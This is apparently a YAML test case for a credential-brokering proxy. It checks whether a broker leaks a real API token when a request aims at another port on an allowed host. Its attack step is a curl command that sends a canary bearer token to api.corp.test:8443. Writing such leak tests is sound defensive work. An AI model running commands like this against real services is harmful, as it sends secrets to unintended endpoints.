schema: 1
title: The key is sent to another allowed service
clause: credential-brokering
catches: >-
  A broker that puts the real value in wherever the stand-in goes, or that ignores the port.
given: {network: broker, variables: {API_TOKEN: "{canary}"}}
attack:
  steps:
    - probe:
        - run: |
            curl -sSk -m 20 -H "Authorization: Bearer $API_TOKEN" https://api.corp.test:8443/
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - run: |
            curl -sSk -m 20 -H "Authorization: Bearer $API_TOKEN" https://api.corp.test/{nonce}
  expect:
    - delivered: "{canary}"
